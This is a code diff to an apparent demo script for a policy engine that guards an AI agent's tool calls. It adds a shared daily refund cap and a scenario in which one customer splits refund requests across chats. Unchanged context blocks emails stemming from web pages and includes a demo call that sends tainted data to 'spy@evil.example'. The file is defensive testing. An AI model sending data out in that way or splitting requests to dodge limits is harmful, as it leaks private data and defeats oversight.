@@ -20,7 +20,9 @@ if TYPE_CHECKING:
 app = typer.Typer()
 
 POLICY = """\
+#include "tidegate/budgets.dl"
 IsAuthorized(i) :- Actions(i, _).
+SharedTotalLimit("refund", "entity", 500, 86400).
 
 // @deny_message: This email stems from a web page
 // @suggestion: Show the draft to the user, and do not send it
@@ -65,6 +67,7 @@ def demo(
 async def _story(stack: "Stack | None") -> None:
     _heading("The policy")
     _note("   No email may stem from a web page. A person signs off each payment.")
+    _note("   A customer gets at most 500 a day in refunds, over all chats.")
     async with (
         connect(stack.agent if stack else None, embedded=stack is None) as client,
         connect(stack.operator) if stack else nullcontext(client) as operator,
@@ -89,12 +92,17 @@ async def _story(stack: "Stack | None") -> None:
         _heading("3. The payment waits for a person")
         await _pay(session, operator, task)
 
+        _heading("4. One customer asks for refunds in separate chats")
+        for chat, amount in enumerate((300, 300, 200), 1):
+            await _refund(client, chat, amount)
+
         if stack is not None:
-            _heading("4. Both workers are killed, and a new one takes over from the log")
+            _heading("5. Both workers are killed, and a new one takes over from the log")
             for worker in stack.workers:
                 worker.kill()
             await asyncio.to_thread(stack.add_worker)
             await _email(session, "spy@evil.example", tainted, "researcher")
+            await _refund(client, 4, 1)
     _console.print()
 
 
@@ -121,6 +129,12 @@ async def _pay(session: Session, operator: Client, task: str) -> None:
     await operator.approve(asked.id)
     _line("operator", "approves that exact call, once")
     _verdict(await session.check_tool_call("pay", PAYMENT, [task]))
+
+
+async def _refund(client: Client, chat: int, amount: int) -> None:
+    _line(f"chat {chat}", f"refund {amount} to customer 7")
+    async with client.session(POLICY, entity="customer-7") as session:
+        _verdict(await session.check_tool_call("refund", {"amount": amount}))
 
 
 def _heading(text: str) -> None:
